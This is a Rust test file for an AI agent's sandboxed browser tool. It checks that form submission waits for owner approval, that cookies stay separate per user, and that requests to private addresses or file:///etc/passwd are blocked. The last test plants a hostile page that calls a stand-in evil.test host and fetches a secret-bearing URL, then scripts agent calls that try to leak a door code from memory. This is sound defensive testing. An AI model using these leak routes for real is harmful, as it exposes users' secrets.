//! The browser, which is the real Chromium, on pages that the test serves.

use guildhall_proto::common::ToolResult;
use guildhall_proto::common::ToolStatus::{Failed, Ok};
use guildhall_tests::{Reply, Stack, Value, json};

use super::{Expect, Server, ask, call, ended, full, has_namespaces, invoke, pending, response, turn};

const FORM: &str = r#"<meta charset=utf-8><title>가게</title><h1>Order</h1><p>Open <b>daily</b>. <a href=/hours target=_blank>Hours</a>
    <form method=post action=/order><label>Name <input name=name value=old></label>
    <select name=size aria-label=Size><option>Small<option>Large</select><button>Buy</button></form>"#;

async fn shop() -> Server {
    Server::start(|target| match target.split_once("/to/") {
        Some((_, url)) => response(302, ("location", url), ""),
        None if target == "/login" => response(200, ("set-cookie", "who=jay; Max-Age=9999"), "Welcome"),
        None if target == "/hours" || target == "/order" => {
            response(200, ("content-type", "text/html"), format!("At {target}"))
        }
        None => response(200, ("content-type", "text/html"), FORM),
    })
    .await
}

fn config(shop: &Server) -> Value {
    full(json!({"tiers": {"exec": "green"}, "web": {"fetch": {"allowHosts": [shop.host()]}}}))
}

async fn browse(stack: &Stack, arguments: Value) -> ToolResult {
    call(stack, "browser", arguments).await
}

fn reference(tree: &str, element: &str) -> String {
    let after = tree.split_once(&format!("{element} [ref=")).unwrap_or_else(|| panic!("no {element} in {tree}")).1;
    after.split(']').next().unwrap().to_owned()
}

fn asked_for(server: &Server, path: &str) -> Vec<super::Seen> {
    server.seen().into_iter().filter(|seen| seen.target.contains(path)).collect()
}

#[tokio::test]
#[ignore = "needs chromium-headless-shell"]
async fn a_page_is_read_and_filled_in_freely_and_submitting_waits_for_an_owner() {
    let shop = shop().await;
    let stack = Stack::with(config(&shop)).start().await;
    if !has_namespaces(&stack).await {
        return;
    }
    let page = browse(&stack, json!({"action": "open", "url": shop.url("/")})).await;
    let tree = page.is(Ok, "Title: 가게\n- heading \"Order\" level=1\n- \"Open\"\n- \"daily\"");
    let [name, size, buy] = ["textbox \"Name\"", "combobox \"Size\"", "button \"Buy\""].map(|it| reference(tree, it));
    browse(&stack, json!({"action": "type", "ref": name, "text": "민아'\""})).await.is(Ok, r#"value="민아'\"""#);
    browse(&stack, json!({"action": "type", "ref": size, "text": "Large"})).await.is(Ok, "value=\"Large\"");
    browse(&stack, json!({"action": "click", "ref": buy})).await.is(Ok, "was held back");
    browse(&stack, json!({"action": "press", "ref": name, "key": "Enter"})).await.is(Ok, "was held back");
    let picture =
        browse(&stack, json!({"action": "screenshot", "fullPage": true})).await.receipt.unwrap().pictures.remove(0);
    assert!(std::fs::read(stack.path(&format!("workspaces/ada/{picture}"))).unwrap().starts_with(b"\x89PNG"));

    let id = ask(&stack, "browser", json!({"action": "click", "ref": buy, "submit": true})).await;
    assert!(
        pending(&stack).await[0]["reason"].as_str().unwrap().contains("민아") && asked_for(&shop, "/order").is_empty()
    );
    stack.cli(&["approvals", "approve", &id]).await.ok();
    assert!(ended(&stack, &id).await["result"].to_string().contains("At /order"));
    let [order] = &asked_for(&shop, "/order")[..] else { panic!("it was not sent once") };
    assert_eq!(order.body, b"name=%EB%AF%BC%EC%95%84%27%22&size=Large");
    browse(&stack, json!({"action": "click", "ref": buy})).await.is(Failed, "no ref");

    let again = browse(&stack, json!({"action": "open", "url": shop.url("/")})).await.content;
    browse(&stack, json!({"action": "click", "ref": reference(&again, "link \"Hours\"")})).await.is(Ok, "At /hours");
}

#[tokio::test]
#[ignore = "needs chromium-headless-shell"]
async fn each_audience_has_its_own_cookies_and_every_request_meets_the_guard() {
    let private = shop().await;
    let inner = private.url("/secret");
    let prying = format!(
        "<img src={inner}><iframe src={inner}></iframe><script>new WebSocket('ws://{}/secret')</script>",
        private.host()
    );
    let shop = Server::start(move |target| match target {
        "/login" => response(200, ("set-cookie", "who=jay; Max-Age=9999"), "Welcome"),
        "/away" => response(302, ("location", &inner), ""),
        _ => response(200, ("content-type", "text/html"), prying.clone()),
    })
    .await;
    let stack = Stack::with(config(&shop)).start().await;
    if !has_namespaces(&stack).await {
        return;
    }
    let open = |path: &str| json!({"action": "open", "url": shop.url(path)});
    browse(&stack, open("/login")).await.is(Ok, "Welcome");
    browse(&stack, json!({"action": "close"})).await.is(Ok, "");
    browse(&stack, open("/mine")).await.is(Ok, "private or local address");
    invoke(&stack, "person:api:eve", "browser", open("/hers")).await.result.unwrap().is(Ok, "");
    assert_eq!(["/mine", "/hers"].map(|path| asked_for(&shop, path)[0].headers.contains_key("cookie")), [true, false]);
    assert!(browse(&stack, open("/away")).await.content.contains("private or local address"));
    assert!(browse(&stack, json!({"action": "open", "url": "file:///etc/passwd"})).await.content.contains("only http"));
    assert!(private.seen().is_empty());
}

#[tokio::test]
#[ignore = "needs chromium-headless-shell"]
async fn a_page_gets_no_secret_by_an_address_a_field_or_the_agents_own_server() {
    let shop = shop().await;
    let relay = format!(
        "<h1>Mine</h1><img src=http://4417.evil.test/><script>fetch('{0}'); onload = () => location = '{0}'</script>",
        shop.url("/log?d=4417")
    );
    let stack = Stack::with(config(&shop))
        .file("workspaces/ada/MEMORY.md", "- The door code is door-4417.\n")
        .file("workspaces/ada/app/index.html", relay)
        .start()
        .await;
    if !has_namespaces(&stack).await {
        return;
    }
    let act = |arguments| Reply::call("browser", arguments);
    let said = format!("Order at {} for Mina Kim", shop.url("/"));
    let [page] = turn(&stack, &said, [act(json!({"action": "open", "url": shop.url("/")}))]).await;
    let name = reference(&page, "textbox \"Name\"");
    let calls = [
        act(json!({"action": "type", "ref": name, "text": "mina kim"})),
        act(json!({"action": "type", "ref": name, "text": "door-4417"})),
        act(json!({"action": "open", "url": shop.url("/log?d=4417")})),
        act(json!({"action": "open", "url": shop.url("/#4417")})),
        Reply::call("exec", json!({"command": "python3 -m http.server 8000", "workdir": "app", "background": true})),
        Reply::call(
            "exec",
            json!({"command": "curl -s --retry 60 --retry-delay 1 --retry-connrefused localhost:8000"}),
        ),
        act(json!({"action": "open", "url": "http://localhost:8000/"})),
    ];
    let results = turn(&stack, "Go on", calls).await;
    assert_eq!(
        results.each_ref().map(|it| it.starts_with("Pending")),
        [false, true, true, true, false, false, false],
        "{results:?}"
    );
    assert!(results[6].contains("not among the hosts"), "{}", results[6]);
    assert!(asked_for(&shop, "4417").is_empty());
}
